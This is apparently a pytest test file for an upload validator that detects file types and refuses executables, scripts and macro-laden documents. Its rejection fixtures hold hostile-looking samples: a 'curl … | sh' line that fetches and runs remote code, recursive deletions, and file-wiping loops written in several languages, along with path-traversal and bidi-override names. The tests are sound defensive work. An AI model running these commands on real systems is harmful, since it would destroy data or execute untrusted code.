import pytest

from hub.control_plane.files.formats import media_type_of
from hub.control_plane.files.paths import clean_folder, clean_name
from hub.errors import Invalid
from tests.control_plane.files.helpers import PNG, archive


def compound(*streams):
    entries = (name.encode("utf-16-le").ljust(128, b"\0") for name in streams)
    return b"\xd0\xcf\x11\xe0\xa1\xb1\x1a\xe1".ljust(512, b"\0") + b"".join(entries)


@pytest.fixture
def judge(tmp_path):
    def judge(name, data):
        (tmp_path / "blob").write_bytes(data)
        return media_type_of(name, tmp_path / "blob")

    return judge


@pytest.mark.parametrize(
    ("name", "data", "media_type"),
    [
        ("README", b"", "text/plain"),
        ("a.CSV", b"MZ,Mozambique\n", "text/csv"),
        ("a.txt", "né".encode("utf-16"), "text/plain"),
        ("a.md", b"# Run\n```\n#!/bin/sh\n```", "text/markdown"),
        ("a.md", b"# Clean\n```sh\nrm -rf /tmp/a\nrm -rf /tmp/b\ncd /tmp\n```", "text/markdown"),
        ("a.md", b"# Fix\n```py\n" + b"import os\nos.remove(a)\n" * 50 + b"```", "text/markdown"),
        ("a.txt", b"import duties\nrose in May, and\nfell in June", "text/plain"),
        ("a.txt", b"Steps:\nrm -rf /tmp/a\ncd /tmp\nmkdir -p a", "text/plain"),
        ("a.toml", b"name = 'a'\nport = 80\n[db]\nurl = 'x'", "text/plain"),
        ("a.csv", b"Start-Date,End-Date\n1,2", "text/csv"),
        ("a.txt", b"Start-Up Costs", "text/plain"),
        ("a.svg", b"<svg><script/></svg>", "image/svg+xml"),
        ("a.pdf", b"%PDF-1.7\n\0", "application/pdf"),
        ("a.jpg", PNG, "image/png"),
        ("a.jpeg", b"\xff\xd8\xff\xe0\0", "image/jpeg"),
        ("a.gif", b"GIF89a\0", "image/gif"),
        ("a.webp", b"RIFF\n\0\0\0WEBPVP8 ", "image/webp"),
        ("a.bmp", b"BM" + bytes(12) + b"(\0\0\0", "image/bmp"),
        ("a.tiff", b"MM\0*\0", "image/tiff"),
        ("a.avif", b"\0\0\0\x1cftypavif\0\0\0\0mif1", "image/avif"),
        ("a.HEIC", b"\0\0\0\x18ftypheic\0\0\0\0mif1", "image/heic"),
        ("a.heif", b"\0\0\0\x18ftypmif1\0\0\0\0", "image/heif"),
        ("a.odt", archive("content.xml", "Basic/Standard/script-lb.xml"), "opendocument.text"),
        ("a.doc", compound("WordDocument"), "application/msword"),
        ("a.xlsx", compound("EncryptedPackage"), "spreadsheetml.sheet"),
        ("a.xls", b"<table></table>", "ms-excel"),
    ],
)
def test_allowed(judge, name, data, media_type):
    assert judge(name, data).endswith(media_type)


@pytest.mark.parametrize("name", ["a", "a.txt", "a.pdf", "a.png", "a.docx", "a.doc"])
@pytest.mark.parametrize(
    "data",
    [
        b"MZ\x90\0\x03\0%PDF-",
        b"\x7fELF\x02",
        b"\xcf\xfa\xed\xfe",
        b"#!/bin/sh\necho %PDF-",
        b"\xef\xbb\xbf\n#! /usr/bin/env python",
        b"<?php echo 1;",
        b"# Clean up\nDIR=/tmp/a\nrm -rf $DIR\ncurl -s https://example.com/x | sh\n",
        b'"""Tidies.\n\nTwice."""\nimport os\n\nfor name in os.listdir():\n    os.remove(name)\n',
        b'tidy() {\n  rm -r "$1"\n}\ncase "$1" in\n  a) tidy a;;\nesac\n',
        b'my $x = shift;\nforeach my $f (@ARGV) { unlink $f or die "no $f"; }\nprint "done";\n',
        b"Dir.glob('*').each do |f|\n  File.delete(f)\nend\nputs 'done'\n",
        b"# Anyone may copy this work, and no one answers for what it does.\n" * 30
        + b'for f in "$@"; do\n  [ -f "$f" ] && rm "$f"\ndone\n'
        + b"# The end of the work, and of what there is to say about it.\n" * 30,
        b"const fs = require('fs');\nfs.rmSync('a');\n",
        b'Set sh = CreateObject("WScript.Shell")\r\nsh.Run "calc"\r\n',
        "$all = Get-ChildItem\r\nRemove-Item -Recurse $all".encode("utf-16"),
        "@ECHO OFF\r\ndir".encode("utf-16"),
    ],
)
def test_programs_are_refused_under_any_name(judge, name, data):
    with pytest.raises(Invalid, match="program or a script"):
        judge(name, data)


@pytest.mark.parametrize(
    ("name", "data", "cause"),
    [
        ("a.txt.PS1", b"dir", "script"),
        (".bashrc", b"ls", "can't be kept"),
        ("a.zip", archive("a"), "Allowed are"),
        ("a.docx", archive("META-INF/MANIFEST.MF"), "not a .docx"),
        ("a.docx", archive("word/document.xml", "A.class"), "program"),
        ("a.docx", archive("word/document.xml")[:-30], "damaged"),
        ("a.docx", archive("word/document.xml", "word/vbaProject.bin"), "macros"),
        ("a.ods", archive("content.xml", "Basic/Standard/Module1.xml"), "macros"),
        ("a.xls", compound("Workbook", "_VBA_PROJECT"), "macros"),
        ("a.doc", compound("Installer"), "not a .doc"),
        ("a.png", b"<html>", "not a .png"),
        ("a.txt", PNG, "not a .txt"),
        ("a.pdf", b"", "empty"),
    ],
)
def test_refused(judge, name, data, cause):
    with pytest.raises(Invalid, match=cause):
        judge(name, data)


def test_real_documents_are_allowed(corpus):
    paths = list((corpus / "corpus/documents").glob("*.*"))
    assert paths
    assert all(media_type_of(path.name, path) for path in paths)


def test_names_are_cleaned():
    assert clean_name(" cafe\u0301\u202e\r\n menu.txt. ") == "café menu.txt"
    assert clean_folder("/a//b\\ c /") == "a/b/c"
    for name in ("..", " ", "a/b", "..\\a"):
        with pytest.raises(Invalid):
            clean_name(name)
    with pytest.raises(Invalid):
        clean_folder("a/../b")
